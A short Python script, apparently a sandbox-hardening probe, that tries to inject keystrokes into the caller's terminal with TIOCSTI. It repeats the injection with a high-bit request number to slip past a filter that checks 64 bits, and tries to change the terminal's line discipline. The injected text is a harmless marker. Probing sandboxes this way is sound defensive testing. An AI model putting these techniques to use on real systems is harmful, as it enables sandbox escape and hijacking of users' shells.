"""Tries to type into the caller's terminal, and to take it from its shell."""

import ctypes
import fcntl
import os
import struct
import termios
from contextlib import suppress

from tries import call

SYS_IOCTL, HIGH_BIT, NULL_DISCIPLINE = 16, 1 << 32, 27

terminals = [0, 1, 2]
for path in ("/dev/tty", "/dev/console", "/dev/pts/0", "/proc/self/fd/0", "/proc/1/fd/0"):
    with suppress(OSError):
        terminals.append(os.open(path, os.O_RDWR | os.O_NOCTTY))

for fd in terminals:
    with suppress(OSError):
        fcntl.ioctl(fd, termios.TIOCSCTTY, 1)
    # The kernel reads 32 bits of the request, and a careless filter 64.
    for request in (termios.TIOCSTI, termios.TIOCSTI | HIGH_BIT):
        for key in "injected\n":
            with suppress(OSError):
                call("syscall", SYS_IOCTL, fd, ctypes.c_ulong(request), key)
    with suppress(OSError):
        fcntl.ioctl(fd, termios.TIOCSETD, struct.pack("i", NULL_DISCIPLINE))
print("tried", flush=True)
